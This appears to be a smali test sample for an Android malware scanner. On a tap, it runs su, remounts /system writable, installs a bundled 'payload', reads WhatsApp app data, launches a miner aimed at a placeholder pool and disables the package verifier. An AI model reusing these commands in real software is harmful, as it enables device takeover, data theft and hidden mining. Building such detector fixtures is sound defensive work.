# Only looks for su by itself. The commands of rooter.smali wait for a tap.
#| <activity android:name=".Main">
#|   <intent-filter>
#|     <action android:name="android.intent.action.MAIN"/>
#|     <category android:name="android.intent.category.LAUNCHER"/>
#|   </intent-filter>
#| </activity>

.class public Lapp/test/Main;
.super Landroid/app/Activity;
.implements Landroid/view/View$OnClickListener;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/app/Activity;-><init>()V
  return-void
.end method

.method public onCreate(Landroid/os/Bundle;)V
  .locals 2
  new-instance v0, Landroid/widget/Button;
  invoke-direct {v0, p0}, Landroid/widget/Button;-><init>(Landroid/content/Context;)V
  invoke-virtual {v0, p0}, Landroid/view/View;->setOnClickListener(Landroid/view/View$OnClickListener;)V
  const-string v0, "/system/xbin/su"
  new-instance v1, Ljava/io/File;
  invoke-direct {v1, v0}, Ljava/io/File;-><init>(Ljava/lang/String;)V
  invoke-virtual {v1}, Ljava/io/File;->exists()Z
  return-void
.end method

.method public onClick(Landroid/view/View;)V
  .locals 3
  const-string v0, "su"
  invoke-static {}, Ljava/lang/Runtime;->getRuntime()Ljava/lang/Runtime;
  move-result-object v1
  invoke-virtual {v1, v0}, Ljava/lang/Runtime;->exec(Ljava/lang/String;)Ljava/lang/Process;
  const-string v0, "mount -o remount,rw /system"
  invoke-static {}, Ljava/lang/Runtime;->getRuntime()Ljava/lang/Runtime;
  move-result-object v1
  invoke-virtual {v1, v0}, Ljava/lang/Runtime;->exec(Ljava/lang/String;)Ljava/lang/Process;
  invoke-virtual {p0}, Landroid/content/Context;->getAssets()Landroid/content/res/AssetManager;
  move-result-object v0
  const-string v1, "payload"
  invoke-virtual {v0, v1}, Landroid/content/res/AssetManager;->open(Ljava/lang/String;)Ljava/io/InputStream;
  const-string v0, "pm install /data/local/tmp/payload"
  invoke-static {}, Ljava/lang/Runtime;->getRuntime()Ljava/lang/Runtime;
  move-result-object v1
  invoke-virtual {v1, v0}, Ljava/lang/Runtime;->exec(Ljava/lang/String;)Ljava/lang/Process;
  const-string v0, "cat /data/data/com.whatsapp/none"
  invoke-static {}, Ljava/lang/Runtime;->getRuntime()Ljava/lang/Runtime;
  move-result-object v1
  invoke-virtual {v1, v0}, Ljava/lang/Runtime;->exec(Ljava/lang/String;)Ljava/lang/Process;
  const-string v0, "./worker -o stratum+tcp://pool.test.invalid"
  invoke-static {}, Ljava/lang/Runtime;->getRuntime()Ljava/lang/Runtime;
  move-result-object v1
  invoke-virtual {v1, v0}, Ljava/lang/Runtime;->exec(Ljava/lang/String;)Ljava/lang/Process;
  invoke-virtual {p0}, Landroid/content/Context;->getContentResolver()Landroid/content/ContentResolver;
  move-result-object v0
  const-string v1, "package_verifier_enable"
  const/16 v2, 0
  invoke-static {v0, v1, v2}, Landroid/provider/Settings$Global;->putInt(Landroid/content/ContentResolver;Ljava/lang/String;I)Z
  return-void
.end method
